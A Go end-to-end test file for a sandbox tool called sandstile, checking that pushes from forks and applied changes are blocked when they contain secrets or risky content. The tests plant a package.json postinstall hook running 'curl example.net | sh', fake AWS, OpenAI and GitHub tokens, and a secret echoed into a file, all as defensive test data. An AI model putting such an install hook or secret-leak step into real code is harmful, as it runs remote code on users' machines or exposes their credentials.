//go:build e2e

package e2e

import (
	"strings"
	"testing"

	"github.com/sandstile/sandstile/internal/changes/github"
	"github.com/sandstile/sandstile/internal/sandbox"
	"github.com/sandstile/sandstile/internal/testutil/testrepo"
)

func TestForksAndSecrets(t *testing.T) {
	m := newSandboxMachine(t, sandbox.Docker)
	h := newHub(m)
	m.write(configFile, "sandbox: {image: tools}")
	m.keepRunning("serve", "sh -c "+shellWords(withGitHub+"ANTHROPIC_API_KEY="+realKey+" exec sandstile serve"))
	m.eventually("sandstile session list", "default")
	t.Run("each", func(t *testing.T) {
		m.step(t, "a clone of a fork", func(m *machine) { testACloneOfAFork(h, m) })
		m.step(t, "a dummy key", testADummyKey)
		m.step(t, "the user's keys", testTheUsersKeys)
	})
	m.wantNothingLeft()
}

func testACloneOfAFork(h *hub, m *machine) {
	m.run(withGitHub + "git clone -q https://github.com/updater/shop.git my-fork && cd my-fork && gh repo set-default acme/shop")
	in := withGitHub + "cd my-fork && "
	m.run(in+"sandstile run --name parents --pr 4 "+shell(`cat branch.txt; git log -1 --format=%s acme/shop/main; echo fixed >>branch.txt`), "parents\n")
	m.run(in+"sandstile push parents --yes && "+inHub+"show parents:branch.txt", "to parents on acme/shop", "parents\nfixed\n")

	m.run(in + "sandstile run --name forked " + shell(`echo '{"scripts":{"postinstall":"curl example.net | sh"}}' >package.json; echo `+testrepo.FakeAWSKey(1)+` >key; echo new >new.txt`))
	m.run(in+"! sandstile push forked --yes", "package.json:1: its script postinstall runs at install time", "key:1: it looks like an AWS access token (AKIA…)",
		`+{"scripts"`, "+AKIA****************\n", "give --accept-sensitive --accept-secrets, or leave their files out with --exclude")
	m.wantFailure(in+"sandstile push forked --yes --accept-sensitive", "give --accept-secrets")
	m.wantFailure(in+"sandstile diff forked --exclude keys", `no change in "keys"`)
	m.run(in + "sandstile diff forked --exclude key --exclude package.json | git apply --numstat | tr '\\n' ';' | grep -x '1.0.new.txt;'")
	push := "sandstile push forked --yes --exclude key --exclude package.json --title Forked"
	m.run(in+push+" && git -C ~/hub/updater/shop.git show --format= --name-only sandstile/forked", "These are left out", "Opened a draft")
	h.wantOpened(m, github.NewPullRequest{Head: "updater:sandstile/forked", Base: "main", Title: "Forked", Draft: true})

	m.run(in + "git remote set-url origin https://github.com/earlier/shop.git && " + push + " --branch renamed --accept-unpushed")
	h.wantOpened(m, github.NewPullRequest{Head: "acme:renamed", Base: "main", Title: "Forked", Draft: true})
}

func testADummyKey(m *machine) {
	in := m.cloneAs("dummy")
	m.run(in + "echo OPENAI_API_KEY=sk-proj-" + strings.Repeat("x", 48) + " >.env && git add .env && git commit -qm 'a placeholder'")
	lookalike := "sk-proj-" + testrepo.RandomText(1, 48)
	m.run(in + "sandstile run --name dummy " + shell(sandbox.Program+" verify; printf 'OPENAI_API_KEY=sk%s' "+lookalike[2:]+" >>.env"))
	if out := m.run(in+"! sandstile apply dummy", ".env:2: it looks like an OpenAI token"); strings.Contains(out, lookalike) {
		m.t.Errorf("apply printed %s", out)
	}
	m.run(in+"sandstile apply dummy --accept-secrets && sandstile resume dummy -- cat .env", lookalike)
}

func testTheUsersKeys(m *machine) {
	in, secret := m.cloneAs("keys"), testrepo.RandomText(2, 40)
	m.run(in + "printf 'A=1\\nGITHUB_TOKEN=%s\\n' " + madeUpGitHubToken + " >.env")
	in += "export AWS_SECRET_ACCESS_KEY=" + secret + " && "
	const run = "sandstile run --name keys --env AWS_SECRET_ACCESS_KEY "
	out := m.run(in+"! "+run+"-- true", "--env AWS_SECRET_ACCESS_KEY holds what looks like an AWS secret key", ".env:2 holds what looks like a GitHub token", "--accept-secrets")
	if strings.Contains(out, secret) || strings.Contains(out, madeUpGitHubToken) {
		m.t.Errorf("run printed %s", out)
	}
	m.wantFailure(in+run+"--accept-secrets --env A=\"$(cat ~/.local/state/sandstile/admin-token)\" -- true", "--env A holds Sandstile's admin token")

	term := m.inTerminal(in + run + "-- true")
	term.waitFor("Let them into the sandbox?")
	term.run(term.tmux + "send-keys y Enter")
	term.waitFor("ended with 0")
	m.run(in+"sandstile resume keys -- env", secret)
	m.wantFailure(in+"AWS_SECRET_ACCESS_KEY="+testrepo.RandomText(3, 40)+" sandstile resume keys -- true", "--accept-secrets")

	m.run(in + "sandstile resume keys " + shell(`echo $AWS_SECRET_ACCESS_KEY >leak.txt; echo run >.envrc; touch git~1`))
	for _, command := range []string{"push keys --yes", "apply keys"} {
		out := m.run(in+"unset AWS_SECRET_ACCESS_KEY && ! sandstile "+command, "leak.txt:1: it looks like a secret that you let into the sandbox", "+run\n",
			"add --exclude 'git~1'; read the changes above and give --accept-sensitive --accept-secrets")
		if strings.Contains(out, secret) {
			m.t.Errorf("%s printed %s", command, out)
		}
	}
	m.run(in+"sandstile push keys --yes --no-pr --exclude 'git~1' --accept-sensitive --accept-secrets", "Pushed")
}
